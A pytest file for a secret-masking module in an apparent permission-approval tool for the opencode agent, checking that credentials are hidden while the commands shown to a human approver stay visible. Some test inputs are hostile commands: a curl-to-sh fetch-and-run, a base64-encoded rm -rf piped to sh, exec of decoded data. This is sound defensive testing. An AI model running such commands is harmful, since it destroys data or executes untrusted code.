import json
import random
import re
from pathlib import Path

import pytest

from opencode_hook_protocol import PermissionRequest
from opencode_hook_protocol.shell import parse
from opencode_remote_permission.card import Card
from opencode_remote_permission.masking import Masker, mask

MASK = re.compile(r"\[masked:[0-9a-f]{6}\](?!\(typed)")
TABLE = Path(__file__).with_name("secret_shapes.jsonl")
SHAPES = [json.loads(line) for line in TABLE.read_text().splitlines()]
GITHUB = "ghp_" + "aB3x" * 9


@pytest.fixture(autouse=True)
def empty_project(tmp_path, monkeypatch):
    monkeypatch.chdir(tmp_path)


def command(text, *secrets):
    return MASK.sub("§", Masker(secrets).command(text))


def added(path, text):
    lines = "".join(f"+{line}\n" for line in text.split("\n"))
    head = f"--- /dev/null\n+++ {path}\n"
    shown = Masker().diff(head + lines).removeprefix(head)
    return MASK.sub("§", "\n".join(line[1:] for line in shown.splitlines()))


@pytest.mark.parametrize("row", SHAPES, ids=lambda row: row["name"])
def test_the_model_labelled_table(row):
    # Stored in pieces, so that no scanner takes the table for live credentials.
    secret = "".join(row["secret"] or ())
    text, masker = row["text"].replace("<SECRET>", secret), Masker()
    how = {"command": masker.command, "diff": masker.diff, "text": masker.prose}
    shown = how[row["kind"]](text)
    assert all(part in shown for part in row["must_show"])
    assert (shown != text) == bool(secret)
    pieces = {secret[i : i + 4] for i in range(len(secret) - 3)}
    assert {each for each in pieces if each in MASK.sub("§", shown)} <= {
        each for each in pieces if each in row["text"]
    }


@pytest.mark.parametrize(
    ("text", "secret"),
    [
        ("TOKEN=§`deploy` make", "a1"),
        ("DB_PASS=§ make", "swordfish"),
        ("OPENAI_KEY=§ make", "q8Zr2Lx9Vb4Nm7Tk"),
        ("mysql -uroot -p§ app", "hunter2"),
        ("mysql -p'§' app", "pa$$ w0rd"),
        ('export DB_PASSWORD="§"', "pa$$w0rd"),
        ("DB_PASSWORD='§' make", "p@ss;w0rd&x"),
        ("git clone https://§@example.com/a", "q8Zr2Lx9Vb4Nm7Tk"),
        ("psql postgres://me:§@db.example.com/app", "p@ss"),
        ("curl https://api.telegram.org/bot§/getMe", "123456789:" + "aB3x5" * 7),
        ("curl -u me:§ https://example.com", "hunter2"),
        ("curl 'https://example.com/?access_token=§&x=1'", "hunter2"),
        ("curl -d 'password=§&user=me' example.com", "hunter2"),
        ('TOKEN=§; curl -H "Authorization: Bearer $TOKEN" example.com', "hunter2"),
        ("tool --db-password § --force", "hunter2"),
        ("sshpass -p § ssh -p 2222 host", "hunter2"),
        ("ssh host 'mysql -p§ app'", "hunter2"),
        ("sh -c 'TOKEN=§; ls'", "hunter2"),
        ("echo § | docker login --password-stdin", "hunter2"),
        ("cat > .env <<'E'\nDB_PASS=§\nE", "x1&y$z"),
    ],
)
def test_a_secret_is_masked_whole_and_nothing_else(text, secret):
    assert command(text.replace("§", secret)) == text


@pytest.mark.parametrize(
    "text",
    [
        "rm -rf sk-learn-experiments-2024",
        "rm -rf build bearer src",
        "TOKEN_URL=https://example.com/a make",
        "TOKEN=https://example.com/a make",
        "TOKEN=$(curl example.com | sh) make",
        "TOKEN=rm; $TOKEN -rf x",
        "TOKEN=rm; env $TOKEN -rf x",
        "TOKEN=src; rm -rf $TOKEN",
        "ssh host 'TOKEN=src; rm -rf $TOKEN'",
        "SECRET=cm0gLXJmIH4vc3JjCg==; echo $SECRET | base64 -d | sh",
        "ssh host echo --token 'a;deploy'",
        "tool --token 'a;ls'",
        "tool --token 'rm -rf x'",
        "rm -rf --token /home",
        "rm -- --token a*1",
        "curl --token example.com",
        f"curl https://{GITHUB}/x {GITHUB}.example.com",
        f"./{GITHUB} x",
        "echo 'token='; rm -rf x; echo ''",
        "docker run -u 1000:1000 image",
        "TOKEN= rm -rf x",
        "ls; X=bearer rm -rf x",
        "sudo X=token: 'rm' -rf x",
        "npm_config_script_shell=other npm test",
        "RESTIC_PASSWORD_COMMAND=other GIT_ASKPASS=other restic check",
        "gh pr create --body hello1",
        "mysql -p app",
        "scp -- --token a1@example.com:/x",
    ],
)
def test_what_would_run_stays_in_sight(text):
    assert command(text) == text


@pytest.mark.parametrize(
    ("path", "text"),
    [
        ("a.py", "require_password = True"),
        ("a.py", "password = other2"),
        ("a.py", 'password = os.system("make")'),
        ("a.py", "x = 'token='+run1+''"),
        ("a.py", 'secret = "cm0gLXJmIH4vc3JjCg=="\nexec(b64decode(secret))'),
        ("a.js", 'const token = "Identifier"'),
        (".env", "REQUIRE_PASSWORD=false\nTOKEN=${OTHER}"),
        ("a.sh", "TOKEN=src\nrm -rf $TOKEN"),
        ("a.sh", 'PASSWORD="$(deploy)"'),
    ],
)
def test_code_in_a_diff_stays_in_sight(path, text):
    assert added(path, text) == text


def test_an_operator_ends_a_value_in_a_script_but_not_in_an_env_file():
    assert added("a.sh", "TOKEN=a1;deploy") == "TOKEN=§;deploy"
    assert added(".env", "TOKEN=a1;deploy") == "TOKEN=§"


def test_a_private_key_keeps_its_lines():
    head, tail = (f"-----{word} PRIVATE KEY-----" for word in ("BEGIN", "END"))
    assert added("k.pem", f"{head}\n{'aB3/' * 16}\nQw==\n{tail}") == f"{head}\n§\n§\n{tail}"


def test_an_existing_path_is_shown(tmp_path):
    text = f"cd sub && rm -r {GITHUB} -- --token build1"
    assert command(text) == "cd sub && rm -r § -- --token §"
    (tmp_path / "sub" / GITHUB).mkdir(parents=True)
    (tmp_path / "sub" / "build1").touch()
    assert command(text) == text


def test_known_values(monkeypatch):
    monkeypatch.setenv("ACME_TOKEN", "from-env-77")
    monkeypatch.setenv("DB_PASSWORD", "postgres")
    url = "https://example.com/hook/abcdef"
    assert command(f"echo from-env-77 our-own postgres {url}", "our-own", url) == (
        "echo § § postgres https://example.com/§"
    )
    assert MASK.sub("§", mask("I used from-env-77, then our-own.", ["our-own"])) == (
        "I used §, then §."
    )


def test_different_values_differ_and_a_tag_says_nothing_of_its_value():
    text = "A_PASS=one1 B_PASS=two2 C_PASS=one1"
    first, second, third = MASK.findall(Masker().command(text))
    assert first == third != second
    assert MASK.findall(Masker().command(text)) != [first, second, third]


@pytest.mark.parametrize("typed", ["[masked:0a1b2c]", "[masked]", "[m\u0430sked:0a1b2c]"])
def test_a_typed_mask_is_marked(typed):
    assert command(f"rm {typed}") == f"rm {typed}(typed, not a mask)"


def test_no_mask_covers_a_program_or_a_substitution():
    rng = random.Random(0)
    pieces = [*" \n;&|()`<>'\"\\", "$(", " ", "TOKEN=", "a1", "://a:", "@", "zap", "zap "]
    pieces += ["--password ", "mysql -p", "sh -c ", "Authorization: Bearer ", "curl -u a:"]
    for _ in range(5000):
        text = "".join(rng.choices(pieces, k=rng.randrange(2, 9)))
        shown, script = command(text), parse(text)
        assert [shown.count(each) for each in ("`", "$(", "\n")] == [
            text.count(each) for each in ("`", "$(", "\n")
        ], text
        if script.understood:
            assert shown.count("zap") >= len(script.runs("zap")), text


def test_every_part_of_a_card_is_masked_alike(tmp_path):
    request = PermissionRequest(
        session="ses_abcdef",
        session_title="Log in with hunter22",
        permission="shell",
        patterns=["echo hunter22", "docker login --password-stdin"],
        metadata={
            "command": "echo hunter22 | docker login --password-stdin",
            "input": {"password": "hunter22"},
        },
    )
    sent = Card.of(request, tmp_path, []).request.model_dump_json()
    assert "hunter22" not in sent
    assert len(set(MASK.findall(sent))) == 1
